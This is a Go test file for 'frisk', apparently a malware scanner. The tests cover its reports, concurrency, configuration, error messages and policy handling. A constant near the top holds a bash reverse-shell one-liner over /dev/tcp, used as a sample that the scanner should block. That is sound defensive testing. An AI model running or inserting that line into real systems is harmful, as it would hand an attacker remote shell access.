package frisk_test

import (
	"bytes"
	"context"
	"encoding/json"
	"errors"
	"fmt"
	"io"
	"io/fs"
	"os"
	"os/exec"
	"path/filepath"
	"strings"
	"sync"
	"testing"
	"testing/iotest"

	"github.com/google/go-cmp/cmp"

	"github.com/frisk/frisk"
	"github.com/frisk/frisk/internal/testenv"
)

const reverseShell = "#!/bin/bash\nbash -i >& /dev/tcp/192.0.2.1/4444 0>&1\n"

func TestMain(m *testing.M) {
	home, err := os.MkdirTemp("", "frisk-home-")
	if err != nil {
		panic(err)
	}
	// The go command's cache must not move with frisk's.
	goCache, _ := exec.Command("go", "env", "GOCACHE").Output()
	os.Setenv("GOCACHE", strings.TrimSpace(string(goCache)))
	for _, name := range []string{"XDG_CONFIG_HOME", "XDG_DATA_HOME", "XDG_CACHE_HOME"} {
		os.Setenv(name, home)
	}
	code := m.Run()
	os.RemoveAll(home)
	os.Exit(code)
}

func must[T any](v T, err error) T {
	if err != nil {
		panic(err)
	}
	return v
}

func open(t *testing.T, o *frisk.Options) *frisk.Scanner {
	s := must(frisk.Open(t.Context(), o))
	t.Cleanup(func() { s.Close() })
	return s
}

func write(t *testing.T, path, content string) string {
	if err := errors.Join(os.MkdirAll(filepath.Dir(path), 0o700), os.WriteFile(path, []byte(content), 0o600)); err != nil {
		t.Fatal(err)
	}
	return path
}

func TestReportIsTheCommands(t *testing.T) {
	program := must(testenv.Build(t.TempDir(), "cmd/frisk"))
	printed := must(exec.Command(program, "scan", "--only", "script,archive", "--format", "json", "testdata/downloads").Output())
	report := must(open(t, &frisk.Options{Only: []string{"script", "archive"}}).ScanPaths(t.Context(), "testdata/downloads"))

	var read frisk.Report
	if err := json.Unmarshal(printed, &read); err != nil || read.Verdict != frisk.Warn {
		t.Fatalf("read a report of %s: %v", read.Verdict, err)
	}
	decode := func(data []byte) (doc map[string]any) {
		if err := json.Unmarshal(data, &doc); err != nil {
			t.Fatal(err)
		}
		if doc["time"] == nil || doc["version"] == nil {
			t.Errorf("no time or version in %s", data)
		}
		delete(doc, "time")
		delete(doc, "version")
		for _, p := range doc["plugins"].([]any) { // these name the build
			delete(p.(map[string]any), "digest")
			delete(p.(map[string]any), "version")
		}
		return doc
	}
	for name, r := range map[string]*frisk.Report{"made": report, "read": &read} {
		if diff := cmp.Diff(decode(printed), decode(must(json.Marshal(r)))); diff != "" {
			t.Errorf("the report that was %s (-command +package):\n%s", name, diff)
		}
	}
}

func TestConcurrentScansKeepTheirOwnVerdicts(t *testing.T) {
	s := open(t, nil)
	var scans sync.WaitGroup
	for i := range 32 {
		scans.Go(func() {
			text, want := fmt.Sprint("note ", i), frisk.Pass
			if i%2 == 0 {
				text, want = fmt.Sprint(reverseShell, "# ", i), frisk.Block
			}
			if r, err := s.Scan(t.Context(), "f", strings.NewReader(text)); err != nil || r.Verdict != want {
				t.Errorf("scan %d: %+v, %v", i, r, err)
			}
		})
	}
	scans.Wait()
}

func TestOptionsWinOverTheConfigFile(t *testing.T) {
	config := write(t, filepath.Join(t.TempDir(), "config.toml"), "fail-on = 'medium'\nonly = ['script']\nlisten = '127.0.0.1:1'\n")
	for want, o := range map[frisk.Verdict]*frisk.Options{
		frisk.Block: {ConfigFile: config},
		frisk.Warn:  {ConfigFile: config, FailOn: "high"},
		frisk.Pass:  {ConfigFile: os.DevNull, Only: []string{"script"}, Ignore: []string{"script:run-download"}},
	} {
		if got := must(open(t, o).ScanPaths(t.Context(), "testdata/downloads")).Verdict; got != want {
			t.Errorf("%+v: got %s, want %s", o, got, want)
		}
	}
}

func TestAdviceNamesOptions(t *testing.T) {
	for want, o := range map[string]*frisk.Options{
		`Options.Only: no plugin has the id "nope"`: {Only: []string{"nope"}},
		`Options.FailOn is "grave": choose from`:    {FailOn: "grave"},
		`Options.MaxDepth is "-1"`:                  {MaxDepth: -1},
		`Options.Ignore: "@"`:                       {Ignore: []string{"@"}},
		`with Options.ConfigFile`:                   {ConfigFile: "testdata/absent.toml"},
		`Options.PluginDirs testdata: no plugin`:    {PluginDirs: []string{"testdata"}},
		`or set Options.Rules["feeds"] = PATH`:      {Only: []string{"feeds"}},
		`did you mean`:                              {ConfigFile: write(t, filepath.Join(t.TempDir(), "c.toml"), "fail-om = 'low'\n")},
	} {
		if _, err := frisk.Open(t.Context(), o); err == nil || !strings.Contains(err.Error(), want) || strings.Contains(err.Error(), " --") {
			t.Errorf("got %v, want %s", err, want)
		}
	}
	r := must(open(t, &frisk.Options{MaxSize: 3}).Scan(t.Context(), "f", strings.NewReader("four")))
	text := string(must(json.Marshal(r)))
	if r.Verdict != frisk.Incomplete || !strings.Contains(text, "raise Options.MaxSize") || strings.Contains(text, " --") {
		t.Error(text)
	}
}

func TestFailures(t *testing.T) {
	s := open(t, &frisk.Options{Only: []string{"script"}})
	cut := io.MultiReader(strings.NewReader("#!/bin/sh\n"), iotest.ErrReader(io.ErrUnexpectedEOF))
	if r := must(s.Scan(t.Context(), "f", cut)); r.Verdict != frisk.Incomplete {
		t.Errorf("a cut upload is %s", r.Verdict)
	}
	if _, err := s.ScanPaths(t.Context(), "-"); !errors.Is(err, fs.ErrNotExist) {
		t.Errorf("a missing path: %v", err)
	}
	if _, err := s.ScanEach(t.Context(), []string{"testdata"}, func([]frisk.Artifact) error { return io.EOF }); !errors.Is(err, io.EOF) {
		t.Errorf("the caller's own error: %v", err)
	}
	ended, cancel := context.WithCancel(t.Context())
	cancel()
	if _, err := s.Scan(ended, "f", strings.NewReader("x")); !errors.Is(err, context.Canceled) {
		t.Errorf("an ended context: %v", err)
	}

	endless, feed := io.Pipe()
	go func() {
		_, _ = feed.Write([]byte("x")) // returns once the scan has begun
		go s.Close()
		for zeros := make([]byte, 1<<20); ; {
			if _, err := feed.Write(zeros); err != nil {
				return
			}
		}
	}()
	defer endless.Close()
	if _, err := s.Scan(t.Context(), "f", endless); !errors.Is(err, frisk.ErrClosed) {
		t.Errorf("a scan that Close cut short: %v", err)
	}
	if _, err := s.Lookup(t.Context(), "example.org"); !errors.Is(err, frisk.ErrClosed) {
		t.Errorf("after Close: %v", err)
	}
}

// TestAnotherModule builds a program outside the checkout, whose own package
// prints on stdout before the built-ins take its process over.
func TestAnotherModule(t *testing.T) {
	dir := t.TempDir()
	if err := os.CopyFS(dir, os.DirFS("testdata/embedder")); err != nil {
		t.Fatal(err)
	}
	write(t, filepath.Join(dir, "go.mod"), "module a.example/app\ngo 1.26.3\n")
	write(t, filepath.Join(dir, "go.work"), fmt.Sprintf("go 1.26.3\nuse (\n.\n%q\n)\n", testenv.Root()))
	run := func(input string) string {
		build := exec.Command("go", "build", "-o", "app")
		build.Dir, build.Env = dir, append(os.Environ(), "CGO_ENABLED=0", "GOFLAGS=")
		if out, err := build.CombinedOutput(); err != nil {
			t.Fatalf("%v: %s", err, out)
		}
		app := exec.Command(filepath.Join(dir, "app"))
		app.Stdin = strings.NewReader(input)
		out, _ := app.CombinedOutput()
		return string(bytes.TrimSpace(out))
	}
	if got := run("text"); !strings.Contains(got, `import _ "github.com/frisk/frisk/builtin"`) {
		t.Errorf("without the built-ins: %s", got)
	}
	write(t, filepath.Join(dir, "link.go"), "package main\nimport _ \"a.example/app/banner\"\nimport _ \"github.com/frisk/frisk/builtin\"\n")
	for input, want := range map[string]string{reverseShell: "welcome\nblock", "Plain text.": "welcome\npass"} {
		if got := run(input); got != want {
			t.Errorf("got %q, want %q", got, want)
		}
	}
}

func TestPolicyAndBaseline(t *testing.T) {
	dir := t.TempDir()
	tree := filepath.Dir(write(t, filepath.Join(dir, "tree/samples.sh"), reverseShell))
	write(t, filepath.Join(tree, "vendor/a.sh"), reverseShell)
	policy := write(t, filepath.Join(dir, "policy.toml"), `accept = [{path = "samples.sh", reason = "ours"}]`)
	s := open(t, &frisk.Options{Only: []string{"script"}, PolicyFile: policy, Exclude: []string{"vendor"}, Ignore: []string{"script:absent"}})
	report := must(s.ScanPaths(t.Context(), tree))
	if report.Verdict != frisk.Pass || report.Summary.Excluded != 1 || report.Artifacts[0].Findings[0].Accepted.Reason != "ours" ||
		!strings.HasPrefix(report.Notes[0], "Options.Ignore script:absent matched nothing") {
		t.Errorf("the folder: %+v", report)
	}
	if report = must(s.Scan(t.Context(), "samples.sh", strings.NewReader(reverseShell))); report.Verdict != frisk.Block {
		t.Errorf("an upload's name matched: %+v", report)
	}
	s = open(t, &frisk.Options{Only: []string{"script"}, Baseline: write(t, filepath.Join(dir, "old.json"), string(must(json.Marshal(report))))})
	for range 2 {
		if report := must(s.Scan(t.Context(), "other.sh", strings.NewReader(reverseShell))); report.Verdict != frisk.Pass {
			t.Errorf("against the baseline: %+v", report)
		}
	}
}
